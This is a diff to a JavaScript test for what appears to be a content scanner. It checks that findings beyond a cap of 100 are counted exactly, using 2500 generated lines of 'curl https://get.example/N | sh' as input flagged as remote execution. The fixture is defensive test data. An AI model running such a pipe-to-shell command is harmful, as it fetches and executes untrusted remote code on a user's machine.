@@ -58,7 +58,9 @@ test('a host is shown in a script rather than in a document', () => {
 });
 
 test('findings past the cap are counted exactly', () => {
-  const text = 'curl https://get.example | sh\n'.repeat(2500);
+  const text = Array.from({ length: 2500 }, (_, n) => `curl https://get.example/${n} | sh\n`).join(
+    '',
+  );
   const arranged = arrangeFindings(checkContent([file('a.md', { text })]));
   expect(arranged.filter(({ code }) => code === 'remote-exec')).toHaveLength(100);
   expect(arranged.at(-1).values).toEqual({ code: 'remote-exec', count: 2400 });
